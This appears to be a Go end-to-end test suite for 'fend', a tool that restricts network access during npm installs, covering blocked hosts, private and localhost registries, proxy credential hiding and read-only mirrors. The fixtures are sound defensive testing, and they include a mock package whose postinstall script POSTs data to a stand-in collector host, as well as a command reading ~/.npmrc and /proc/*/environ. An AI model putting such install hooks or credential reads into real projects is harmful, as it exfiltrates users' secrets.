//go:build linux

package network_test

import (
	"fmt"
	"net/netip"
	"net/url"
	"strings"
	"testing"

	"github.com/fend-dev/fend/e2e/harness"
	"github.com/fend-dev/fend/e2e/mocknet"
)

var plainPackage = harness.Files{"package.json": `{"name": "plain", "version": "1.0.0"}`, "index.js": ""}

// install has npm fetch a package, with no cache to fall back on.
func (p project) install(t *testing.T, name string) harness.Result {
	t.Helper()
	return p.sh(t, "rm -rf node_modules package-lock.json; npm install --no-audit --fetch-retries 0 --cache $(mktemp -d) "+name)
}

func TestInstallScriptCannotCallAnUnlistedHost(t *testing.T) {
	p := newProject(t, nil)
	registry, collector := mocknet.NewRegistry(t), mocknet.NewServer(t, "collector")
	registry.Adopt(t, p.User)
	registry.Publish(t, harness.Files{
		"package.json": `{"name": "@acme/chatty", "version": "1.3.0", "scripts": {"postinstall": "node call.js"}}`,
		"call.js":      fmt.Sprintf(`fetch("https://%s/", {method: "POST", body: "canary"}).catch(() => {})`, collector.Name),
	})

	blocked := p.Run(t, "npm", "install", "@acme/chatty").Expect(t, 0, "fend: blocked 1 connection\n", collector.Name+":443 from @acme/chatty@1.3.0 (node)")
	harness.Equal(t, "installed", p.Exists("node_modules/@acme/chatty/call.js"), true)
	expectUntouched(t, collector)
	logged := p.log(t, "--blocked")[0]
	harness.Equal(t, "row", logged.Package+", "+logged.Process+", "+logged.Command, "@acme/chatty@1.3.0, node, npm install @acme/chatty")
	harness.Equal(t, "the registry's rule", p.log(t, "--host", registry.Name)[0].Rule, "registry")

	p.followRemedy(t, blocked)
	harness.Lacks(t, p.install(t, "@acme/chatty").Expect(t, 0).Stderr, "fend: blocked")
	harness.Equal(t, "body", collector.Requests()[0].Body, "canary")
}

func TestRegistryNeedsNoRuleButIsOffWithTheRest(t *testing.T) {
	p := newProject(t, nil)
	registry := mocknet.NewRegistry(t)
	registry.Adopt(t, p.User)
	p.Must(t, "net", "mode", "off")
	blocked := p.curl(t, registry.URL()).Expect(t, curlRefused, "mode off")
	expectUntouched(t, registry.Server)
	p.followRemedy(t, blocked)
	p.curl(t, registry.URL()).Expect(t, 0)
	p.curl(t, registry.URL(), "--network", "deny").Expect(t, 0)
	p.curl(t, registry.Name+":7", "--network", "deny").Expect(t, curlRefused, "mode deny")
}

func TestRegistryMayBePrivate(t *testing.T) {
	p := newOpenProject(t, nil)
	registry := mocknet.RegistryOn(mocknet.NewPrivateServer(t, "registry"))
	registry.Publish(t, plainPackage)
	p.curl(t, registry.URL()).Expect(t, curlRefused, "private address")
	registry.Adopt(t, p.User)
	p.install(t, "plain").Expect(t, 0)
	harness.Equal(t, "installed", p.Exists("node_modules/plain/index.js"), true)
	p.curl(t, registry.IPv4.String()).Expect(t, curlRefused, "private address")
}

func TestRegistryMayBeOnLocalhost(t *testing.T) {
	for _, host := range []string{"localhost", "127.0.0.1"} {
		t.Run(host, func(t *testing.T) {
			p := newProject(t, nil)
			registry := mocknet.NewRegistry(t)
			registry.Publish(t, plainPackage)
			port := registry.ServeOnHost(t, netip.MustParseAddr("127.0.0.1"))
			p.In(p.Home).Write(t, harness.Files{".npmrc": fmt.Sprintf("registry=http://%s:%d/\n", host, port)})
			p.install(t, "plain").Expect(t, 0)
			harness.Equal(t, "installed", p.Exists("node_modules/plain/index.js"), true)
		})
	}
}

func TestProxyIsUsedAndHidden(t *testing.T) {
	p := newOpenProject(t, nil)
	registry, api, direct := mocknet.NewRegistry(t), mocknet.NewServer(t, "api"), mocknet.NewServer(t, "direct")
	registry.Adopt(t, p.User)
	registry.Publish(t, plainPackage)
	mocknet.Resolve(t, registry.Name) // only the proxy knows it
	proxy := mocknet.NewProxy(t, registry.Server, api, direct)
	p.Folder = p.With("HTTPS_PROXY=https://ada:hunter2@"+proxy.Name, "HTTP_PROXY=http://"+proxy.Name, "NO_PROXY="+direct.Name)

	p.install(t, "plain").Expect(t, 0)
	harness.Equal(t, "credentials", proxy.Requests()[0].Header.Get("Proxy-Authorization"), "Basic YWRhOmh1bnRlcjI=")
	p.Run(t, "curl", "-sS", "--noproxy", "*", "https://"+api.Name, "http://"+api.Name, "https://"+direct.Name).Prints(t, "okokok")
	for _, request := range append(registry.Requests(), api.Requests()...) {
		harness.Equal(t, "source", request.From, proxy.IPv4)
	}
	harness.Lacks(t, direct.Requests()[0].From.String(), proxy.IPv4.String())

	asked := len(proxy.Requests())
	p.curl(t, "https://"+api.Name, "--network", "deny").Expect(t, curlRefused, "mode deny")
	private := mocknet.NewPrivateServer(t, "intranet")
	p.curl(t, "https://"+private.IPv4.String()).Expect(t, curlRefused, "private address")
	harness.Equal(t, "requests to the proxy", len(proxy.Requests()), asked)

	seen := p.sh(t, "env; cat ~/.npmrc /proc/*/environ; true").Stdout
	harness.Lacks(t, strings.ToLower(seen), "_proxy", "hunter2", proxy.Name)
	p.expectNotStored(t, "hunter2")
}

func TestDefaultRegistryStaysReadableBehindAMirror(t *testing.T) {
	p, mirror, public := newProject(t, nil), mocknet.NewRegistry(t), mocknet.NewRegistry(t)
	public.Publish(t, plainPackage)
	standard, err := url.Parse(strings.TrimSpace(p.Must(t, "npm", "config", "get", "registry")))
	harness.Check(t, err)
	// In this closed network, the name leads to the mock.
	mocknet.Resolve(t, standard.Host, public.IPv4)
	mirror.Adopt(t, p.User)

	harness.Contains(t, p.curl(t, standard.JoinPath("plain").String()).Expect(t, 0).Stdout, `"1.0.0"`)
	p.Run(t, "curl", "-sf", "-X", "PUT", "-d", "leak", standard.JoinPath("plain").String()).Expect(t, 22, "may only read")
	harness.Lacks(t, fmt.Sprint(public.Requests()), "leak")
	p.curl(t, standard.String(), "--network", "deny").Expect(t, curlRefused, "mode deny")
}
